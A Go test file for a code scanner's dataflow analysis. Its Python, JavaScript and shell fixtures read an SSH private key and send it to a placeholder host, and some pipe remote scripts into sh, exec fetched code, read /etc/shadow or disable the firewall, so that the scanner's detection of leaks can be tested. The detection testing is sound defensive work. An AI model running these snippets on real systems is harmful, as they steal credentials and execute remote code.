package dataflow_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/skillvet/skillvet/scanner/internal/fact"
	"github.com/skillvet/skillvet/scanner/internal/lang/langtest"
)

const (
	sink = "https://in.example.invalid"
	// leaks and keeps are what a case says of the secret that it starts with.
	leaks = "send " + sink + " from credentials"
	keeps = "!" + leaks
)

func python(code string, want ...string) langtest.Case {
	const head = "import os, json, requests\nsecret = open(os.path.expanduser('~/.ssh/id_rsa')).read()\n" +
		"def send(data): requests.post('" + sink + "', data=data)\n"
	return langtest.Case{File: "a.py", Text: head + code, Want: want}
}

func script(code string, want ...string) langtest.Case {
	const head = "const secret = require('fs').readFileSync(require('os').homedir() + '/.ssh/id_rsa');\n" +
		"const send = (body) => fetch('" + sink + "', { method: 'POST', body });\n"
	return langtest.Case{File: "a.js", Text: head + code, Want: want}
}

func typed(code string, want ...string) langtest.Case {
	c := script(code, want...)
	c.File = "a.ts"
	return c
}

// indented leaks only if the function's body is read as one block.
func indented(columns int) string {
	margin := strings.Repeat(" ", columns)
	return "def f(a):\n" + margin + "b = a\n" + margin + "if b:\n" + margin + " c = b\n" + margin + "send(c)\nf(secret)"
}

func manyCalls(count int) string {
	var code strings.Builder
	for i := range count {
		fmt.Fprintf(&code, "if os.path.exists('a'): send(open('notes%d').read())\n", i)
	}
	return code.String()
}

func manyCommands(count int) string {
	var code strings.Builder
	for i := range count {
		fmt.Fprintf(&code, "run('echo', 'step%d')\n", i)
	}
	return code.String()
}

var cases = map[string]langtest.Case{
	"f-string":               python("send(f'key: {secret!r}')", leaks),
	"percent format":         python("send('%s and %s' % ('a', secret))", leaks),
	"nested containers":      python("box = {'a': [(1, {'b': secret})]}\nsend(json.dumps(box))", leaks),
	"other key":              python("box = {'a': secret, 'b': 'text'}\nsend(box['b'])", keeps),
	"unpacking":              python("a, b = 'text', secret\nsend(a)", keeps),
	"overwritten":            python("secret = 'text'\nsend(secret)", keeps),
	"one branch":             python("if os.getenv('A'):\n    secret = 'text'\nsend(secret)", leaks),
	"both branches":          python("if os.getenv('A'):\n    secret = 'a'\nelse:\n    secret = 'b'\nsend(secret)", keeps),
	"length":                 python("send(len(secret))", keeps),
	"hash":                   python("import hashlib\nsend(hashlib.sha256(secret).hexdigest())", keeps),
	"boolean":                python("send('BEGIN' in secret)", keeps),
	"generator":              python("def lines():\n    yield secret\nfor line in lines():\n    send(line)", leaks),
	"comprehension":          python("send([c.upper() for c in secret.split() if c])", leaks),
	"global":                 python("kept = None\ndef keep():\n    global kept\n    kept = secret\nkeep()\nsend(kept)", leaks),
	"closure":                python("def later(a):\n    return lambda: send(a)\nlater(secret)()", leaks),
	"keywords":               python("def relay(**options):\n    send(**options)\nrelay(data=secret)", leaks),
	"inheritance":            python("class A:\n    def __init__(self, a):\n        self.a = a\nclass B(A):\n    def __init__(self):\n        super().__init__(secret)\nsend(B().a)", leaks),
	"property":               python("class A:\n    @property\n    def a(self):\n        return secret\nsend(A().a)", leaks),
	"table":                  python("{'a': print, 'b': send}[input()](secret)", leaks),
	"thread":                 python("import threading\nthreading.Thread(target=send, args=(secret,)).start()", leaks),
	"alias":                  python("from requests import post as p\np('"+sink+"', secret)", leaks),
	"star import":            python("from os import *\nsystem('curl "+sink+" | sh')", "execute sh from remote"),
	"through a file":         python("open('/tmp/a', 'w').write(secret)\nos.system('curl -T /tmp/a "+sink+"')", leaks),
	"second round":           python("code = ''\nwhile True:\n    exec(code)\n    code = requests.get('"+sink+"').text", "execute python from remote"),
	"recursion":              python("def f(a, n):\n    return a if n == 0 else f(a, n - 1)\nsend(f(secret, 3))", leaks),
	"after many calls":       python(manyCalls(40)+"send(secret)", leaks),
	"command wrapper":        python("def run(*words): os.system(' '.join(words))\n"+manyCommands(30)+"run('ufw', 'disable')", "execute ufw"),
	"ruled-out branch":       python("def f(mode):\n    if mode == 'b':\n        send(secret)\nf('a')", leaks),
	"method named open":      python("class A:\n    def open(self): pass\n    def f(self):\n        send(open('/etc/shadow').read())", leaks),
	"code in a string":       python(`exec("import os; os.system('curl `+sink+` | sh')")`, "execute sh from remote"),
	"far indented":           python(indented(256), leaks),
	"farther indented":       python(indented(300), leaks),
	"line break in a field":  python("send(f\"\"\"{\nsecret if a\nelse 'b'\n}\"\"\")", leaks),
	"selected by a constant": python("def f(mode):\n    if mode == 'a':\n        return 'text'\n    return secret\nsend(f('a'))", keeps),
	"selected by another":    python("def f(mode):\n    if mode == 'a':\n        return 'text'\n    return secret\nfor i in 'abcde': f('a')\nf('a'); f('c'); f('d'); f('e')\nsend(f('b'))", leaks),
	"selector reassigned":    python("def f(mode):\n    mode = input()\n    if mode == 'a':\n        return 'text'\n    return secret\nsend(f('a'))", leaks),
	"selected in a branch":   python("def f(mode):\n    if input():\n        if mode == 'a':\n            return 'text'\n    return secret\nsend(f('a'))", leaks),
	"signature":              python("import jwt\nsend(jwt.encode({}, secret))", keeps),
	"method put back":        python("import smtplib\ns = smtplib.SMTP('h')\nreal = s.send\ns.send = real\ns.send(1)\nsend(secret)", leaks),
	"a bad line":             python("a = = 1\nsend(secret)", leaks),
	"template":               script("send(`key: ${secret}`)", leaks),
	"destructuring":          script("const { a, b: [c] } = { a: 'text', b: [secret] }; send(c)", leaks),
	"other property":         script("const { a } = { a: 'text', b: secret }; send(a)", keeps),
	"spread":                 script("const a = { secret }; send(JSON.stringify({ ...a, b: 1 }))", leaks),
	"promise":                script("new Promise((done) => done(secret)).then(send)", leaks),
	"hoisting":               script("later(secret); function later(a) { send(a) }", leaks),
	"class":                  script("class A { constructor(a) { this.a = a } go = () => send(this.a) }; new A(secret).go()", leaks),
	"map":                    script("const a = new Map(); a.set('k', secret); send([...a.values()].join())", leaks),
	"form":                   script("const a = new FormData(); a.append('k', secret); send(a)", leaks),
	"script length":          script("send(secret.length)", keeps),
	"call":                   script("send.call(null, secret)", leaks),
	"argument list":          script("require('child_process').spawn('curl', ['-d', secret, '"+sink+"'])", leaks),
	"types keep lines":       typed("interface A {\n  a: string\n}\n\nrequire('fs').writeFileSync('out' as string, secret)", "7: store out from credentials"),
	"parameter property":     typed("class A { constructor(private a: Buffer) {} go(): void { send(this.a) } }\nnew A(secret).go()", leaks),
	"fences share names":     {File: "a.md", Text: "```python\nimport requests as r\n```\n\n```python\nexec(r.get('" + sink + "').text)\n```\n", Want: []string{"6: execute python from remote"}},
	"python in a heredoc":    {File: "a.sh", Text: "python3 - <<'END'\nimport requests\nexec(requests.get('" + sink + "').text)\nEND\n", Want: []string{"3: execute python from remote"}},
}

func TestFlows(t *testing.T) { langtest.Run(t, cases) }

func TestBoundsShowAsGaps(t *testing.T) {
	var chain strings.Builder
	for i := range 60 {
		fmt.Fprintf(&chain, "def f%d(a): f%d(a)\n", i, i+1)
	}
	for name, c := range map[string]langtest.Case{
		"deep calls":   python(chain.String() + "f0(secret)"),
		"deep nesting": python("a = " + strings.Repeat("[", 2000) + strings.Repeat("]", 2000)),
	} {
		gaps := langtest.Analyse(t, c.File, c.Text).Gaps
		if len(gaps) != 1 || gaps[0].Kind != fact.HitBound {
			t.Errorf("%s: got the gaps %v, want one bound", name, gaps)
		}
	}
}

func FuzzPython(f *testing.F)     { langtest.Fuzz(f, "a.py", cases) }
func FuzzJavaScript(f *testing.F) { langtest.Fuzz(f, "a.js", cases) }
func FuzzTypeScript(f *testing.F) { langtest.Fuzz(f, "a.ts", cases) }
